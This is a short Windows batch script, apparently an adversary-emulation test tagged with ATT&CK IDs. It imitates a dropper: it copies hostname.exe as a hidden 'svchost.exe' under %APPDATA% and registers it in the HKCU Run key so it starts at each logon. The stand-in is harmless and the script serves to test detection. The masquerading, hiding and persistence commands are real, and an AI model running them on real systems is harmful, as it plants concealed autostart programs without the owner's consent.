@rem Imitates a dropper: copies a stand-in under a system name, hides it, and starts it now and at each logon.
@rem T1036.005 T1564.001 T1547.001
@echo off
mkdir "%APPDATA%\WinHost"
copy /y "%SystemRoot%\System32\hostname.exe" "%APPDATA%\WinHost\svchost.exe" >nul
attrib +h +s "%APPDATA%\WinHost\svchost.exe"
reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v WinHost /d "%APPDATA%\WinHost\svchost.exe" /f
"%APPDATA%\WinHost\svchost.exe"
